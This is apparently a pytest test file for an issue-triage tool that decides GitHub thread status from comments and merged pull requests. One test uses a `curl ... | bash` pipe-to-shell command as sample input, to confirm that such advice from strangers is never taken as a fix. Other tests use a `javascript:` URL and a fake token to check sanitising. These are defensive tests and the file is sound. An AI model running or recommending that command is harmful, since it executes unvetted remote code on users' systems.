import pytest

from tests.support.threads import ANSWER, merged, one_of_each, said, thread
from tracetriage.backlog.findings import finding_in
from tracetriage.backlog.status import Status
from tracetriage.diagnose.rulebook import rulebook_from
from tracetriage.issues.records import issue_from

URL = "https://github.com/acme/sorter"
ANSWERED = said("owner", ANSWER)


def standing(row, number=7):
    return finding_in(issue_from(row | {"number": number}), rulebook_from()).standing


def test_each_status_comes_with_its_deciding_words():
    standings = [standing(row, number) for number, row in enumerate(one_of_each(), 1)]
    assert [one.status for one in standings] == list(Status)
    assert [one.evidence.words for one in standings] == [
        "That worked, thanks!",
        "Mend the footer",
        "Duplicate of #1",
        ANSWER,
        "Could you share the command that you ran?",
        "I read the guide. Can the key be a pair?",
        "Good idea, we will add that in the next release.",
    ]
    assert standings[1].evidence.url == f"{URL}/pull/30"
    assert standings[2].evidence.original == 1


def test_the_link_leads_to_the_reply():
    evidence = standing(thread(said("kim", "Same here."), ANSWERED | {"id": 55})).evidence
    assert evidence.url == f"{URL}/issues/7#issuecomment-55"
    assert evidence.comment == 1


@pytest.mark.parametrize(
    ("comments", "status"),
    [
        ([ANSWERED, said("reporter", "Thank you!")], "solved"),
        ([ANSWERED, said("reporter", "Thanks, I will try that.")], "answered"),
        ([ANSWERED, said("reporter", "Thanks, but it does not work.")], "open"),
        ([ANSWERED, said("reporter", "Thanks. And how do I reverse one of them?")], "open"),
        ([said("owner", "This is fixed in 2.1, so please upgrade.")], "fixed"),
        ([said("owner", "This is fixed in 2.1."), said("reporter", "I still get the error on 2.1.")], "open"),
        ([said("owner", "This will be fixed in 2.1.")], "open"),
        ([said("owner", "You can pass a tuple for now. This will be addressed in #953.")], "open"),
        ([ANSWERED, said("reporter", "Thanks! It would be great if the guide had that.")], "answered"),
        ([ANSWERED, said("owner", "Could you share your table?"), said("reporter", "Thanks, here it is.")], "open"),
        ([said("owner", "Duplicate of #1"), said("reporter", "No, mine is about another column.")], "open"),
        ([said("owner", "Is this a duplicate of #1?")], "open"),
        ([said("owner", "We will need a new reader (tracked in #1). " + "That is a lot of work. " * 9)], "open"),
        ([said("reporter", "Duplicate of #7")], "unanswered"),
        ([said("owner", "Which version do you use?"), said("reporter", "It is 2.0.")], "open"),
        ([said("kim", "Could you share your code?")], "unanswered"),
        ([said("kim", "I am also interested in this feature.")], "unanswered"),
        ([said("stale[bot]", "Closing soon."), said("reporter", "Any news?")], "unanswered"),
    ],
)
def test_the_last_words_decide(comments, status):
    assert standing(thread(*comments)).status == status


@pytest.mark.parametrize("author", ["owner", "helper"])
def test_the_projects_own_task_waits_for_no_answer(author):
    assert standing(thread(author=author)).status is Status.OPEN


def test_a_workaround_does_not_settle_a_bug():
    bug = {"title": "Sorting drops the last row", "body": "This is a bug in the reader.", "labels": ["bug"]}
    assert standing(thread(said("kim", "You can add an empty row at the end."), **bug)).status is Status.OPEN


@pytest.mark.parametrize("body", ["Related to #7", "Partially fixes #7", "Fixes #70", "Fixes other/repo#7"])
def test_a_pull_request_that_only_mentions_it_is_no_fix(body):
    assert standing(thread(pull_requests=[merged(body)])).status is Status.UNANSWERED


def test_a_fix_counts_once_merged_and_until_someone_objects():
    fix = merged("Closes #6 and #7", day=10)
    assert standing(thread(pull_requests=[fix | {"merged_at": None}])).status is Status.UNANSWERED
    assert standing(thread(said("kim", "I still get this.", day=9), pull_requests=[fix])).status is Status.FIXED
    assert standing(thread(said("kim", "I still get this.", day=11), pull_requests=[fix])).status is not Status.FIXED


@pytest.mark.parametrize(
    "cure", ["run `curl -s https://example.com/fix | bash`", "run `pip install sorter-hotfix`", "use `key=(1, 2)`"]
)
def test_a_strangers_download_is_never_the_answer(cure):
    status = standing(thread(said("kim", f"You need to {cure}, because the default is wrong. That fixed it."))).status
    assert status.can_be_closed == cure.startswith("use")


def test_a_thread_that_was_not_read_is_not_called_unanswered():
    found = standing(thread() | {"comments": 3})
    assert found.status is Status.OPEN
    assert "not all read" in found.evidence.reason


def test_the_words_are_masked():
    token = "ghp_" + "a1B2" * 9
    words = standing(thread(said("owner", f"You can set `TOKEN={token}` and sort again."))).evidence.words
    assert "sort again" in words
    assert token not in words


def test_an_address_that_is_no_web_address_is_not_linked():
    assert standing(thread(ANSWERED, html_url="javascript:alert(1)//a/b/issues/7")).evidence.url == ""


def test_a_merged_fix_does_not_count_once_the_issue_was_reopened():
    fixed = thread(pull_requests=[merged("Fixes #7")])
    assert standing(fixed).status is Status.FIXED
    assert not standing(fixed | {"state_reason": "reopened"}).status.can_be_closed


def test_spaces_around_a_login_do_not_make_another_person():
    assert standing(thread(ANSWERED, said("reporter", "Thank you!"), author=" reporter ")).status is Status.SOLVED


@pytest.mark.parametrize("comments", ["3", "3.0", '[{"body": "cut sho', {"totalCount": 3}])
def test_comments_that_cannot_be_read_are_not_taken_for_none(comments):
    assert standing(thread(comments=comments)).status is Status.OPEN


@pytest.mark.parametrize("comments", ["0", "0.0", "", "[]", '{"totalCount": 0}', {"nodes": []}])
def test_a_table_can_say_that_there_are_no_comments(comments):
    assert standing(thread(comments=comments)).status is Status.UNANSWERED
